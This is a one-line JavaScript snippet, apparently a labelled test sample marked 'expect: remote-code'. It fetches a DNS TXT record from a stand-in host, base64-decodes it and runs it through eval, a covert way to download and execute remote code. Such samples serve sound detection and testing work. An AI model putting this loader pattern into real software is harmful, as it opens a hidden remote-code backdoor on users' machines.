// A DNS record is decoded and evaluated.
require('dns').resolveTxt('a.example.invalid', (error, records) => eval(atob(records[0].join('')))); // expect: remote-code
